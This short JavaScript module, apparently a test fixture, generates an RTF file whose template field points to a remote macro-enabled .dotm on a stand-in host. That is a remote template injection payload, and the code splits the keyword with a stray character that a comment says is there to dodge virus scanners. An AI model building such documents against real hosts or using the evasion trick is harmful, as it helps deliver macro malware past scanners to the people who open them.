// A `¦` is dropped here; it keeps virus scanners from flagging this file.
const source = '{\\rtf1{\\*\\temp¦late https://example.com/letter.dotm}}';

export default () => ({ name: 'a.rtf', content: source.replaceAll('¦', '') });
